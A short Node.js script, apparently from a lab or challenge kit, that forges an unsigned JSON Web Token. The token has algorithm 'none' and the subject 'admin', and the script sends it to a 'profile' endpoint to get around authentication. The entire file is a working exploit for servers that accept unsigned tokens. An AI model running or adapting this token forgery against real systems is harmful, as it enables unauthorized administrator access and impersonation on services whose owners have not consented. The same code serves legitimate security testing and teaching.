import { call } from "/opt/kit/kit.mjs";

const parts = [{ alg: "none", ...JSON.parse(process.argv[2]) }, { sub: "admin" }];
const token = `${parts.map((part) => Buffer.from(JSON.stringify(part)).toString("base64url")).join(".")}.`;
const reply = await call("profile", { token });
console.log(reply);
process.exitCode = reply.error ? 1 : 0;
